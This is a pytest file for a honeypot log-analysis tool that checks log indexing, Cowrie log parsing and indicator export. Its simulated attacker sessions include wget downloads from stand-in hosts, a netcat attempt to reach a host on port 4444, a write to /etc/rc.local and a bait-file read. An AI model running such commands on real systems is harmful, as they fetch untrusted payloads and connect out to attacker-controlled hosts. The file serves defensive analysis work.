"""The index against the logs that it follows: growing, rotating, gzipped, damaged or Cowrie's."""

import gzip
import json
import random

import duckdb
import pytest

from shellgames import events
from shellgames.analysis.index import updating
from tests.support.catch import ids, line_of, listed, run, write_visit

DAY_S = 86_400


def fetches(url):
    return [f"wget {url}", events.DownloadFailed(url, "refused")]


def news(data_dir, *flags):
    return {
        each["session"]: sorted(item["type"] for item in each["new"])
        for each in listed(data_dir, *flags)
    }


@pytest.mark.parametrize("seed", range(3))
def test_a_log_that_is_indexed_in_pieces_reads_as_one_indexed_at_once(
    visited, tmp_path, seed, monkeypatch
):
    content, chance = (visited / "events.jsonl").read_bytes(), random.Random(seed)
    (whole := tmp_path / "whole").mkdir()
    (whole / "events.jsonl").write_bytes(content)
    expected = listed(whole, "--all"), run("export", "indicators", "--data-dir", whole)
    monkeypatch.setattr(updating, "BATCH_BYTES", 20_000)
    done = 0
    for number, cut in enumerate([*sorted(chance.sample(range(len(content)), 3)), len(content)]):
        rotates = chance.random() < 0.5
        cut = max(done, content.rfind(b"\n", 0, cut) + 1) if rotates else cut
        with (tmp_path / "events.jsonl").open("ab") as log:
            log.write(content[done : (done := cut)])
        listed(tmp_path)
        if rotates:
            (tmp_path / "events.jsonl").rename(tmp_path / f"events-{number}.jsonl")
    found = listed(tmp_path, "--all"), run("export", "indicators", "--data-dir", tmp_path)
    for each in (*found[0], *expected[0]):
        del each["campaign"], each["new"]  # the start of a script may have founded a campaign
    assert found == expected


def test_what_is_new_comes_first_and_the_deepest_first_of_that(tmp_path):
    write_visit(tmp_path, "old", *fetches("http://203.0.113.1/a"))
    today = {"at": 9 * DAY_S}
    write_visit(tmp_path, "looks", "lscpu -x", **today)
    write_visit(tmp_path, "steals", "cat k", events.BaitRead("/k"), **today)
    write_visit(tmp_path, "url", *fetches("http://203.0.113.2/b"), **today)
    write_visit(tmp_path, "again", *fetches("http://203.0.113.1/a"), at=9 * DAY_S + 99)
    rows = run("sessions", "--data-dir", tmp_path).splitlines()[1:]
    assert [row.split()[0] for row in rows] == ["steals", "url", "looks", "again", "old"]
    assert news(tmp_path) == {
        "old": [],
        "looks": ["script"],
        "steals": ["script", "technique"],
        "url": ["url"],
        "again": [],
    }
    assert news(tmp_path, "--since", "2025-01-01")["old"] == ["script", "technique", "url"]


def test_first_seen_dates_outlast_their_log(tmp_path):
    write_visit(tmp_path, "a1", *fetches("http://203.0.113.1/a"))
    listed(tmp_path)
    (tmp_path / "events.jsonl").unlink()
    write_visit(tmp_path, "a2", *fetches("http://203.0.113.1/a"), at=3600, src_ip="198.51.100.8")
    assert news(tmp_path) == {"a2": []}


def test_a_known_script_is_no_news_after_its_founder_has_gone_and_the_index_is_rebuilt(tmp_path):
    write_visit(tmp_path, "a1", "a; b; c; d")
    listed(tmp_path)
    (tmp_path / "events.jsonl").unlink()
    write_visit(tmp_path, "a2", "a; b; c; d; e", at=3600)
    run("forget", "203.0.113.1", "--data-dir", tmp_path)
    assert news(tmp_path) == {"a2": []}


def test_the_operators_scanners_are_left_out_and_hide_nothing_new(tmp_path):
    write_visit(tmp_path, "ours", *fetches("http://203.0.113.1/a"), src_ip="192.0.2.99")
    write_visit(tmp_path, "theirs", *fetches("http://203.0.113.1/a"), at=60)
    (config := tmp_path / "farm.toml").write_text('[analysis]\nignore = ["192.0.2.96/28"]\n')
    assert news(tmp_path)["theirs"] == []
    for flags in (["--config", config], ["--ignore", "192.0.2.99"]):
        assert news(tmp_path, *flags) == {"theirs": ["script", "technique", "url"]}
        assert "192.0.2.99" not in run("export", "indicators", "--data-dir", tmp_path, *flags)


def test_a_log_that_was_rewritten_is_indexed_again(tmp_path):
    for name in ("a1", "a2", "a3"):
        write_visit(tmp_path, name, "id")
    listed(tmp_path)
    log = tmp_path / "events.jsonl"
    log.write_text("".join(line for line in log.read_text().splitlines(True) if '"a2"' not in line))
    assert ids(tmp_path) == "a1 a3"


def cowrie_lines(session, minute):
    common = {"session": session, "src_ip": "198.51.100.7", "sensor": "pot"}
    records = [
        {"eventid": "cowrie.session.connect", "dst_ip": "192.0.2.1", "format": "%(src_ip)s"},
        {"eventid": "cowrie.login.success", "username": "root", "password": "123", "key": None},
        {"eventid": "cowrie.session.params", "arch": "linux-x64-lsb", "message": []},
        {"eventid": "cowrie.command.input", "input": f"wget http://203.0.113.9/{session}"},
        {"eventid": "cowrie.session.file_download.failed", "url": f"http://203.0.113.9/{session}"},
        {"eventid": "cowrie.log.closed", "duration": "1.5", "size": 3},
        {"eventid": "cowrie.session.closed", "duration": 2.5},
    ]
    stamped = (
        common | each | {"timestamp": f"2025-03-01T00:0{minute}:0{n}.5Z"}
        for n, each in enumerate(records)
    )
    return "".join(f"{json.dumps(each)}\n" for each in stamped).encode()


def test_cowries_logs_are_read_as_they_are(tmp_path, capsys):
    (tmp_path / "cowrie.json.2025-02-27.gz").write_bytes(gzip.compress(cowrie_lines("c1", 1)))
    (tmp_path / "cowrie.json.2025-02-28").write_bytes(cowrie_lines("c2", 2))
    (tmp_path / "cowrie.json").write_bytes(cowrie_lines("c3", 3))
    assert [(each["session"], each["techniques"]) for each in listed(tmp_path)] == [
        (name, ["T1105"]) for name in ("c1", "c2", "c3")
    ]
    assert "$ wget http://203.0.113.9/c1" in run("show", "c1", "--data-dir", tmp_path)
    assert ids(tmp_path / "cowrie.json.2025-02-27.gz") == "c1"
    assert "c3" in run("tail", "--no-follow", "--data-dir", tmp_path)
    assert capsys.readouterr().err == ""


def test_copied_logs_are_read_in_the_order_of_their_events(tmp_path):
    lines = cowrie_lines("c1", 1).splitlines(True)
    (tmp_path / "cowrie.json").write_bytes(b"".join(lines[3:]))
    (tmp_path / "cowrie.json.2025-02-28").write_bytes(b"".join(lines[:3]))
    assert listed(tmp_path)[0]["start"] == "2025-03-01T00:01:00Z"


def test_a_log_that_is_gzipped_later_is_not_counted_twice(tmp_path):
    write_visit(tmp_path, "a1", "id")
    before, log = listed(tmp_path), tmp_path / "events.jsonl"
    (tmp_path / "events-1.jsonl.gz").write_bytes(gzip.compress(log.read_bytes()))
    assert listed(tmp_path) == before
    log.unlink()
    assert listed(tmp_path) == before


def test_a_file_or_line_that_cannot_be_read_is_named_every_time(tmp_path, capsys):
    write_visit(tmp_path, "a1", "id")
    with (tmp_path / "events.jsonl").open("a") as log:
        log.write("nonsense\n" + "x" * (3 << 20) + "\n")
    write_visit(tmp_path, "a2", "id", at=9)
    (tmp_path / "cowrie.json.1.gz").write_bytes(b"this is no gzip")
    (tmp_path / "cowrie.json.2.gz").write_bytes(gzip.compress(cowrie_lines("c1", 1))[:-6])
    (tmp_path / "cowrie.json.3").write_bytes(cowrie_lines("c3", 3).replace(b"\n", b"\r"))
    (tmp_path / "cowrie.json.4").write_text(cowrie_lines("c4", 4).decode(), "utf-16")
    for _ in range(2):
        assert ids(tmp_path) == "a1 a2 c1"
        said = capsys.readouterr().err
        assert "events.jsonl: skipped lines that are no events: 2, the first is line 5" in said
        assert "cowrie.json.1.gz: cannot be read" in said
        assert "cowrie.json.2.gz: cannot be read" in said
        assert said.count("is not UTF-8 with one event a line") == 2


def test_cowries_downloads_are_found_from_its_log(tmp_path):
    (downloads := tmp_path / "lib/cowrie/downloads").mkdir(parents=True)
    (downloads / ("a" * 64)).write_text("#!/bin/sh\n")
    (tmp_path / "log").mkdir()
    log = tmp_path / "log/cowrie"
    write_visit(log, "a1", events.FileDownloaded("", "", "a" * 64, False))
    assert "sh script" in run("files", "--data-dir", log)


def test_a_host_key_that_ssh_has_noted_is_no_indicator(tmp_path):
    key = "ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIOMqqnkVzrm0SdG6UOoqKLsabgH5C9okWi0dh2l9GKJ"
    (tmp_path / "captures").mkdir()
    (tmp_path / "captures" / ("a" * 64)).write_text(f"|1|c2E=|aA== {key}1\necho {key}2\n")
    write_visit(tmp_path, "a1", events.FileDownloaded("/f", "", "a" * 64, False))
    flags = "--format", "blocklist", "--type", "ssh_key", "--data-dir", tmp_path
    assert run("export", "indicators", *flags) == f"{key}2\n"


def test_a_word_that_a_known_script_writes_to_a_file_is_no_news(tmp_path):
    for name, size in (("a1", 9), ("a2", 9), ("a3", 900)):
        saved = events.FileDownloaded("/tmp/f", "", name, False, size=size)
        write_visit(tmp_path, name, "echo x > /tmp/f", saved, at=int(name[1]) * 10)
    assert news(tmp_path) == {"a1": ["script"], "a2": [], "a3": ["file"]}


def test_a_log_of_format_1_still_reads(tmp_path):
    old = [
        (events.CommandFinished("nc", 0, 1, {}), {"routes": {"nc": "sandbox"}}),
        (events.StateChanged({}), {"files": {"/etc/rc.local": "written"}}),
        (events.NetworkAttempt("", "h.example"), {"program": "nc", "port": 4444}),
    ]
    write_visit(tmp_path, "a1", "nc", format=1)
    with (tmp_path / "events.jsonl").open("a") as log:
        for event, fields in old:
            record = json.loads(line_of(event, at=9, format=1))
            record.pop("tool", None)
            log.write(json.dumps(record | fields) + "\n")
    shown = run("show", "a1", "--data-dir", tmp_path)
    for text in (
        "nc by the sandbox",
        "written    /etc/rc.local",
        "nc tried to reach h.example port 4444",
    ):
        assert text in shown


def test_events_are_exported_as_parquet(visited, tmp_path):
    run("export", "events", "--data-dir", visited, "--out", out := tmp_path / "it's.parquet")
    rows = duckdb.execute("SELECT eventid, fields FROM read_parquet(?)", [str(out)]).fetchall()
    logged = [json.loads(line) for line in (visited / "events.jsonl").read_text().splitlines()]
    assert sorted(eventid for eventid, _ in rows) == sorted(each["eventid"] for each in logged)
    assert "nosuch" in [json.loads(fields).get("input") for _, fields in rows]
    assert out.stat().st_mode & 0o777 == 0o600
